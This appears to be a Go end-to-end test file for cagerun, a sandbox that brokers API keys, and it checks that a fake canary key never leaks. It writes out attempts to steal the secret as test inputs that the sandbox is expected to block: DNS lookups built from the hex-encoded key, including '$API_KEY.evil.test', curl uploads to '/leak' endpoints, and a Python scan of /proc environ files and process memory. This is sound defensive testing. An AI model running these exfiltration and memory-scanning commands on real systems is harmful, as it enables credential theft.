package e2e

import (
	"crypto/tls"
	"encoding/base64"
	"encoding/hex"
	"errors"
	"fmt"
	"io/fs"
	"net/http"
	"os"
	"path/filepath"
	"slices"
	"strings"
	"testing"

	"cagerun/policy"
)

// apiKey holds the canary, so every run checks its output and receipt for it.
const apiKey = "key+" + canary + "/0042"

func apiKeyForms() []string {
	return []string{canary, hex.EncodeToString([]byte(canary)), base64.StdEncoding.EncodeToString([]byte(apiKey))[:32]}
}

// wantNoKeyOnDisk searches the workspace and cagerun's state.
func wantNoKeyOnDisk(h *host) {
	h.t.Helper()
	for _, root := range []string{h.Work, h.path("~/.local")} {
		check(h.t, filepath.WalkDir(root, func(path string, d fs.DirEntry, err error) error {
			if errors.Is(err, fs.ErrPermission) {
				return nil // an overlay's own work folder, when the tests are not run by root
			}
			if err != nil || !d.Type().IsRegular() {
				return err
			}
			data, err := os.ReadFile(path)
			if slices.ContainsFunc(apiKeyForms(), func(form string) bool { return strings.Contains(string(data), form) }) {
				h.t.Errorf("%s holds the secret", path)
			}
			return err
		}))
	}
}

func TestClientsUseASecretThatStaysOutside(t *testing.T) {
	t.Parallel()
	for _, client := range tlsClients() {
		t.Run(client.name, func(t *testing.T) {
			each(t, rootAndUser, func(t *testing.T, h *host) {
				w := newWorld(h)
				h.setenv("API_KEY", apiKey)
				got := h.cage(append([]string{"--secret", "API_KEY@" + apiHost, "--"}, client.setUp(w)(apiHost)...)...).passed().stdoutHas("hello").receipt().Connections
				w.saw(" Bearer " + apiKey + "\n")
				if len(got) != 1 || got[0].BytesOut == 0 || got[0].BytesIn == 0 {
					t.Errorf("connections: %+v", got)
				}
			})
		})
	}
}

func TestJavaUsesASecretThatStaysOutside(t *testing.T) {
	each(t, oneUser, func(t *testing.T, h *host) {
		w := newWorld(h)
		javaClient(w)
		h.setenv("API_KEY", apiKey)
		h.sh("java Get https://api.example.test/ && java Get https://other.example.test/", "--secret", "API_KEY@"+apiHost, "--allow", otherHost,
			"--env", "JAVA_TOOL_OPTIONS=-Xshare:auto").passed().prints("hello from api.example.test\nhello from other.example.test\n").stderrHas("-Xshare:auto")
		w.saw(" Bearer " + apiKey + "\n")
	})
}

// keySearch uses the key, and then looks for it everywhere without ever holding
// it: a pattern with a bracket does not match itself.
const keySearch = `import glob, os, re, subprocess, sys, urllib.request as u
reply = u.urlopen(u.Request("https://api.example.test/echo", headers={"Authorization": "Bearer " + os.environ["API_KEY"]}))
kept, key = (reply.read(), reply.headers), re.compile(rb"made-up-[s]ecret-7c1e/0042")
def look(place, read):
    try: found = key.search(read())
    except (OSError, OverflowError, ValueError): return
    if found: print("found in", place)
paths = glob.glob("/proc/[0-9]*/environ") + glob.glob("/proc/[0-9]*/cmdline") + ["/etc/hosts"]
for root in "/run", "/tmp", "/dev/shm", ".":
    paths += [os.path.join(d, f) for d, _, files in os.walk(root) for f in files]
for path in filter(os.path.isfile, paths): look(path, lambda: open(path, "rb").read())
for process in glob.glob("/proc/[0-9]*"):
    try: memory, maps = open(process + "/mem", "rb", 0), open(process + "/maps").readlines()
    except OSError: continue
    for line in maps:
        start, end = (int(x, 16) for x in line.split()[0].split("-"))
        if " rw" in line: look("memory", lambda: (memory.seek(start), memory.read(end - start))[1])
print("searched", flush=True); sys.stdin.read()`

func TestABrokeredSecretIsNowhereInTheCage(t *testing.T) {
	each(t, rootAndUser, func(t *testing.T, h *host) {
		w := newWorld(h)
		h.setenv("API_KEY", apiKey)
		p := h.startPiped(h.caged("--secret", "API_KEY@"+apiHost, "--", "python3", "-c", keySearch))
		p.expect("searched\n")
		wantNoKeyOnDisk(h)
		if strings.Contains(h.read(fmt.Sprintf("/proc/%d/cmdline", p.Cmd.Process.Pid)), canary) {
			t.Error("the supervisor's arguments hold the secret")
		}
		p.closeInput()
		p.wait().passed().prints("searched\n")
		w.saw("GET api.example.test/echo Bearer " + apiKey)
		wantNoKeyOnDisk(h)

		h.cage("--env", "API_KEY", "--allow", apiHost, "--", "python3", "-c", keySearch).stdoutHas("found in memory", "/environ")
	})
}

func TestRepliesAreMasked(t *testing.T) {
	each(t, rootAndUser, func(t *testing.T, h *host) {
		h.need("curl")
		w := newWorld(h)
		h.write("~/api.key", apiKey+"\r\n")
		stars := strings.Repeat("*", len(apiKey))
		r := h.sh(`for version in --http1.1 --http2; do for query in plain gzip; do
				curl -sSi $version --compressed -H "Authorization: Bearer $API_KEY" "https://api.example.test/echo?hint&$query"
			done; done
			curl -sS -u "git:$API_KEY" https://api.example.test/echo`, "--secret", "API_KEY=@~/api.key@"+apiHost).
			passed().stdoutHas("HTTP/2 103", "x-echo: Bearer "+stars, "X-Last: Bearer "+stars).lacks(apiKeyForms()...)
		if got := strings.Count(r.Stdout, "you sent Bearer "+stars+", or "); got != 4 {
			r.fatalf("%d masked bodies", got)
		}
		basic := base64.StdEncoding.EncodeToString([]byte("git:" + apiKey))
		w.saw("Basic " + basic)
		r.lacks(basic[8:24])
	})
}

func TestTheSwapIsOnlyInHeadersOverTLSToItsHost(t *testing.T) {
	each(t, rootAndUser, func(t *testing.T, h *host) {
		h.need("curl")
		w := newWorld(h)
		h.setenv("API_KEY", apiKey)
		h.sh(`curl -sS -H "Authorization: Bearer $API_KEY" http://api.example.test/plain https://other.example.test/unread
			curl -sS -d "body=$API_KEY" "https://api.example.test/?query=$API_KEY"
			curl -sSv https://other.example.test/ 2>&1 | grep issuer`, "--secret", "API_KEY@"+apiHost, "--allow", otherHost).
			passed().stdoutHas("Company authority")
		w.saw("/plain Bearer cagerun-placeholder-", "/unread Bearer cagerun-placeholder-", "query=cagerun-placeholder-", "body=cagerun-placeholder-")

		// A server that the user does not trust gets no request.
		impostor := w.trustedTLS()
		w.trustedTLS()
		w.serveWeb(tls.NewListener(w.listen(":8443"), impostor))
		h.sh(`curl -s -H "Authorization: Bearer $API_KEY" https://api.example.test:8443/`, "--secret", "API_KEY@"+apiHost+":8443").passed().stdoutHas("unknown authority")
		w.neverSaw(canary)
	})
}

func TestOpenedConnectionsKeepStreaming(t *testing.T) {
	each(t, rootAndUser, func(t *testing.T, h *host) {
		w, client := newWorld(h), netClient(h)
		h.setenv("API_KEY", apiKey)
		events := make(chan string, 1)
		w.web.HandleFunc("/events", func(out http.ResponseWriter, _ *http.Request) {
			out.Header().Set("Content-Type", "text/event-stream")
			for event := range events {
				fmt.Fprint(out, event)
				_ = http.NewResponseController(out).Flush()
			}
		})
		secret, stars := "--secret=API_KEY@"+apiHost, strings.Repeat("*", len(apiKey))

		p := h.start(h.caged(secret, "--", client, "events", "https://api.example.test/events"))
		events <- "data: one\n\n"
		p.expect("HTTP/2.0\ndata: one\n\n")
		events <- "data: " + apiKey[:16]
		p.expect("data: ")
		events <- apiKey[16:] + "\n\n"
		p.expect(stars + "\n\n")
		close(events)
		p.wait().passed()

		p = h.startPiped(h.caged(secret, "--", client, "socket", "wss://api.example.test/socket"))
		p.expect("you are Bearer " + stars + "\n")
		for _, message := range []string{"ping", "ends like the " + apiKey[:8], strings.Repeat("long ", 9999)} {
			p.send(message + "\n")
			p.expect(message + "\n")
		}
		p.closeInput()
		p.wait().passed()
	})
}

func TestAFileSecretIsInNoVariableArgumentOrFileOnDisk(t *testing.T) {
	each(t, rootAndUser, func(t *testing.T, h *host) {
		h.setenv("API_KEY", apiKey)
		h.write("~/other.key", "second made-up value\n")
		p := h.startPiped(h.caged("--secret", "API_KEY", "--secret", "OTHER=@~/other.key", "--", "sh", "-c",
			`wc -c </run/secrets/API_KEY; wc -c </run/secrets/OTHER; env | grep -c API_KEY; cat; echo fine >out.txt`))
		p.expect(fmt.Sprintf("%d\n21\n0\n", len(apiKey)))
		wantNoKeyOnDisk(h)
		p.closeInput()
		p.wait().passed()
		h.wantFile("out.txt", "fine\n")
		h.cage("--secret", "API_KEY", "--", "true", apiKey).passed()
		h.cagerun("--secret", "API_KEY="+apiKey, "--", "true").status(2).stderrHas("API_KEY=@FILE")
		wantNoKeyOnDisk(h)
	})
}

func TestASecretsFileInTheWorkspaceIsHidden(t *testing.T) {
	each(t, rootAndUser, func(t *testing.T, h *host) {
		h.write("token.txt", apiKey)
		h.sh("cat token.txt; echo $API_KEY", "--secret", "API_KEY=@token.txt@"+apiHost).stdoutHas("cagerun-placeholder-")
		h.native("bash", "-c", `"$0" --secret KEY=@<(cat token.txt) -- wc -c /run/secrets/KEY`, h.Binary).passed().stdoutHas(fmt.Sprint(len(apiKey)))
	})
}

func TestAFileSecretIsStoppedInTraffic(t *testing.T) {
	each(t, rootAndUser, func(t *testing.T, h *host) {
		h.need("curl")
		w, client := newWorld(h), netClient(h)
		h.setenv("API_KEY", apiKey)
		const plain, opened = "traffic to api.example.test:80", "traffic to other.example.test:443"
		for script, place := range map[string]string{
			`getent hosts $(od -An -tx1 $f | tr -d ' \n' | fold -w 40 | paste -sd.).example.test`: "a DNS name",
			`curl -s -G --data-urlencode k@$f http://api.example.test/leak`:                       plain,
			`base64 -w 20 $f | curl -s -T - http://api.example.test/upload`:                       plain,
			`curl -s -u "ada:$(cat $f)" https://other.example.test/leak`:                          opened,
			`curl -s --data-binary @$f https://other.example.test/leak`:                           opened,
			`(yes | head -c 200000; cat $f) | curl -s -T - https://other.example.test/upload`:     opened,
			client + ` socket ws://api.example.test/socket <$f`:                                   plain,
			client + ` socket wss://other.example.test/socket <$f`:                                opened,
		} {
			h.sh("f=/run/secrets/API_KEY; "+script, "--secret", "API_KEY", "--allow", "*.example.test", "--deny", "https://other.example.test/admin*").
				blocked(policy.SecretLeak).lacks(apiKeyForms()...).finding(policy.SecretLeak, "API_KEY in "+place)
		}
		w.neverSaw(append(apiKeyForms(), "/leak", hex.EncodeToString([]byte(apiKey))[:40])...)
		wantNoKeyOnDisk(h)
		// Using it inside TLS that the gateway does not open is what it is for.
		h.sh(`curl -sS -H "Authorization: $(cat /run/secrets/API_KEY)" https://api.example.test/`, "--secret", "API_KEY", "--allow", apiHost).passed()
		w.saw(apiKey)
	})
}

func TestAPlaceholderForAnotherHostIsALeak(t *testing.T) {
	each(t, rootAndUser, func(t *testing.T, h *host) {
		h.need("curl")
		w := newWorld(h)
		h.setenv("API_KEY", apiKey)
		h.setenv("OTHER_KEY", "second-made-up-value")
		secrets := []string{"--secret", "API_KEY@" + apiHost, "--secret", "OTHER_KEY@" + otherHost}
		w.hearsNothing(func() {
			h.sh(`getent hosts "$API_KEY.evil.test"`, secrets...).blocked(policy.SecretLeak)
		})
		h.sh(`curl -s -H "Authorization: $API_KEY" https://other.example.test/leak`, secrets...).
			blocked(policy.SecretLeak).finding(policy.SecretLeak, "API_KEY in traffic to other.example.test:443")
		w.neverSaw("/leak")
		h.sh(`curl -s -H "Authorization: $OTHER_KEY" https://other.example.test/`, secrets...).passed()
		w.saw("second-made-up-value")
	})
}

func TestAFileSecretIsWithheldFromFilesAndOutput(t *testing.T) {
	each(t, rootAndUser, func(t *testing.T, h *host) {
		h.setenv("API_KEY", apiKey)
		const f = "/run/secrets/API_KEY"
		stars := strings.Repeat("*", len(apiKey))
		h.sh("cat "+f, "--secret", "API_KEY").blocked(policy.SecretLeak).prints(stars).finding(policy.SecretLeak, "API_KEY in stdout")
		h.sh("base64 "+f+" >&2", "--secret", "API_KEY").blocked(policy.SecretLeak).lacks(apiKeyForms()...)
		h.startPTY(h.caged("--secret", "API_KEY", "--", "cat", f)).wait().blocked(policy.SecretLeak).stdoutHas(stars).lacks(canary)

		h.sh("cp "+f+" plain.txt; (echo x; cat "+f+") | base64 >encoded.txt; echo fine >fine.txt", "--secret", "API_KEY").blocked(policy.SecretLeak)
		h.wantAbsent("plain.txt")
		h.wantAbsent("encoded.txt")
		h.cagerun("diff", "last").stdoutHas("+fine")
		wantNoKeyOnDisk(h)
	})
}
